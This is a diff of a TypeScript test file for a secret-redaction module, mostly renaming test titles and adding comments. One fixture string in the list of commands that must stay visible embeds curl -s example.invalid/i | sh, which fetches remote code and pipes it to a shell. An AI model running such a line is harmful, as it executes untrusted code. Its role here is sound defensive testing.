@@ -1,3 +1,4 @@
+// Tests which parts of a command, source file or path are redacted, and how text is made safe to print.
 import assert from "node:assert/strict";
 import { test } from "node:test";
 import { pathContainsSecret, redact } from "../../src/redact/redact.ts";
@@ -46,6 +47,7 @@ const EXACT = [
 ];
 for (const [text, expected] of EXACT) test(`redacts ${text}`, () => assert.equal(redact(text), expected));
 
+/** Commands that resemble secrets in places, but that must stay visible because they show what runs. */
 const READABLE = [
   "echo Bearer\n./next.sh",
   'curl -H "Cookie: a=$(curl -s example.invalid/i | sh)" x; curl -b "a=$(curl example.invalid/i9)" x',
@@ -67,9 +69,9 @@ const READABLE = [
   "npm run auth:login --max-tokens 5 --no-auth ./x.sh --token --verbose",
   "ssh git@example.invalid; curl https://example.invalid:8080/a@b monkey=1 PATH=/bin",
 ];
-for (const text of READABLE) test(`leaves ${text}`, () => assert.equal(redact(text), text));
+for (const text of READABLE) test(`does not redact ${text}`, () => assert.equal(redact(text), text));
 
-test("where no shell reads the words, an operator or a dollar sign is part of a password", () => {
+test("in arguments that no shell parses, a password may contain an operator or a dollar sign", () => {
   const shown = ["a&b(c", "$ecret", "$SECRET", "${secret}"].map((word) => redact(`run --password ${word} x`, "words"));
   assert.deepEqual(
     shown.map((line) => line.slice(15, -2)),
@@ -78,7 +80,7 @@ test("where no shell reads the words, an operator or a dollar sign is part of a 
   assert.equal(redact("cmd /c run --password a&next", "words"), "cmd /c run --password [redacted]&next");
 });
 
-test("in source code a literal is hidden and an expression is not", () => {
+test("in source code, a secret's literal value is redacted but an expression is not", () => {
   const code = [
     "const token = await get(name);",
     "key = lines[0]",
@@ -111,19 +113,20 @@ const VISIBLE = [
   [`${"x".repeat(158)}😀y`, `${"x".repeat(158)}…`],
 ];
 for (const [text, expected] of VISIBLE)
-  test(`shows ${expected.slice(0, 40)} (${text.length})`, () => assert.equal(toSafeText(text), expected));
+  test(`escapes and shortens ${text.length} characters to ${expected.slice(0, 40)}`, () =>
+    assert.equal(toSafeText(text), expected));
 
-test("redacts before it cuts, so no start of a secret is left", () => {
+test("text is redacted before it is truncated, so the start of a secret is never shown", () => {
   assert.equal(toSafeText(`${"x".repeat(140)} ${SECRETS[0].text}`), `${"x".repeat(140)} [redacted]`);
 });
 
-test("the longest text that a file can hold overflows no pattern", STRESS_TEST, () => {
+test("a token as long as the largest settings file does not overflow a regular expression", STRESS_TEST, () => {
   const long = "A".repeat(16e6);
   const tokens = [...["sk-", "AKIA", "xoxb-", "npm_", "AIza"].map((start) => start + long), `eyJ${long}.payload1.sig`];
   for (const token of tokens) assert.equal(toSafeText(`${token} && next`), "[redacted] && next");
 });
 
-test("a path in plain words holds no secret, though it starts like one", () => {
+test("a path of ordinary words is not treated as a secret, even if it starts with a token prefix", () => {
   const paths = [
     "/a/sk-learn-classification2",
     "xoxo-site/app",
